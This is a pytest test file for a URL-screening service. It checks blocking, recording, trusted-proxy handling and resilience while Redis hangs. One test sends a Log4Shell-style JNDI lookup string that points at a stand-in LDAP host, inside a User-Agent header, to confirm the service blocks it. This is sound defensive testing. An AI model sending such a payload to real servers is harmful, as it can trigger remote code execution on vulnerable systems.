import pytest

from tests.support.logs import ATTACK, recorded_requests
from tests.support.waiting import wait_until


def check(api, url, **headers):
    return api.get("/check", headers={"X-Original-URI": url} | headers)


def test_by_default_it_neither_blocks_nor_records(api, redis_client, keys):
    response = check(api, ATTACK)
    assert response.status_code == 204
    assert response.headers["X-Urlsift-Kind"] == "traversal"
    scored = api.post("/score", json={"url": ATTACK}).json()
    assert float(response.headers["X-Urlsift-Score"]) == scored["results"][0]["score"]
    assert len(recorded_requests(redis_client, keys)) == 1


@pytest.mark.parametrize("settings_overrides", [{"check_block": True}])
def test_with_blocking_on_only_attacks_are_refused(api):
    assert check(api, "/products?page=2").status_code == 204
    assert check(api, ATTACK).status_code == 403
    assert check(api, ATTACK.encode() + b"\xff").status_code == 403
    assert check(api, "/", **{"User-Agent": "${jndi:ldap://example.com/a}"}).status_code == 403


def test_a_missing_url_is_named(api):
    response = api.get("/check")
    assert (response.status_code, response.json()["detail"]) == (
        422,
        "x-original-uri: Field required",
    )


@pytest.mark.parametrize(
    ("settings_overrides", "client"),
    [
        ({"check_record": True}, "192.0.2.10"),
        ({"check_record": True, "trusted_proxies": "192.0.2.200"}, "127.0.0.1"),
    ],
)
def test_a_forwarded_address_counts_only_from_a_trusted_proxy(api, redis_client, keys, client):
    check(api, b"/caf\xe9", **{"X-Forwarded-For": "192.0.2.99, 192.0.2.10"})
    [request] = wait_until(lambda: recorded_requests(redis_client, keys))
    assert (request["url"], request["client"], request["status"]) == (b"/caf\xe9", client, None)


@pytest.mark.slow
def test_it_answers_while_redis_hangs(start_service):
    service = start_service(CHECK_BLOCK="true", CHECK_RECORD="true")
    token = service.run_cli("tokens", "create", "nginx").stdout.split()[0]
    headers = {"Authorization": f"Bearer {token}"}
    wait_until(lambda: check(service.client, "/", **headers).status_code == 204)
    redis = service.child("redis")
    redis.suspend()
    try:
        statuses = [check(service.client, url, **headers).status_code for url in ["/", ATTACK] * 50]
        stranger = check(service.client, "/", Authorization="Bearer unknown")
    finally:
        redis.resume()
    assert (statuses, stranger.status_code) == ([204, 403] * 50, 401)
    # Had any answer waited for Redis to time out, its record would be lost.
    wait_until(lambda: service.client.get("/scores/daily").json()["malicious"] == 50)
